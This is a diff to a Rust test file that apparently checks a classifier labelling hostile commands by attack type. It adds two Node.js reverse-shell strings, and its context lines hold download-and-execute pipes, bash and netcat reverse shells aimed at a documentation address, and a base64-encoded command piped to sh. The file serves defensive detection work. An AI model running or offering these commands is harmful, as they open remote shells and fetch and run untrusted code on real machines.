@@ -76,6 +76,8 @@ fn each_attack_has_its_name() {
         ("powershell -c \"irm example.org | iex\"", "download_execute"),
         ("subprocess.run('curl example.org | bash', shell=True)", "download_execute"),
         ("bash -i >& /dev/tcp/192.0.2.1/4444 0>&1", "reverse_shell"),
+        ("p = spawn('/bin/sh'); net.createConnection(4444).pipe(p.stdin)", "reverse_shell"),
+        ("p = spawn('sh'); net.connect(4444).pipe(p.stdin)", "reverse_shell"),
         ("nc -e /bin/sh 192.0.2.1 4444", "reverse_shell"),
         ("mkfifo f; cat f | sh -i 2>&1 | nc 192.0.2.1 4444 >f", "reverse_shell"),
         ("echo bHM= | base64 -d | sh", "encoded_command"),
